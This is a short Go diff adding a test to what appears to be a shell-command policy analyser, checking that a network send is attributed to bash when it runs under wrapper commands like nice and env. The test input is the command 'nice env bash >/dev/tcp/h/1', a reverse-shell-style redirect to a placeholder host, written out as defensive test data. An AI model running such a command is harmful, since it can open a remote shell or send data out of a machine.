@@ -129,6 +129,13 @@ func originsOf(a *action.Action, seen *action.Visited) (origins []string) {
 	return origins
 }
 
+func TestASocketBelongsToTheWrappedCommandToo(t *testing.T) {
+	call := lower(runtime.Std().Policy(), place, "nice env bash >/dev/tcp/h/1")
+	if !slices.ContainsFunc(call.Actions, func(a *action.Action) bool { return a.Kind == action.Send && a.Command.Program == "bash" }) {
+		t.Error(describe(call))
+	}
+}
+
 func TestALongScriptLeavesRoomForTheCall(t *testing.T) {
 	long := numbered("echo %d; ", 5000)
 	at := placeOf(t, &txtar.Archive{Files: []txtar.File{
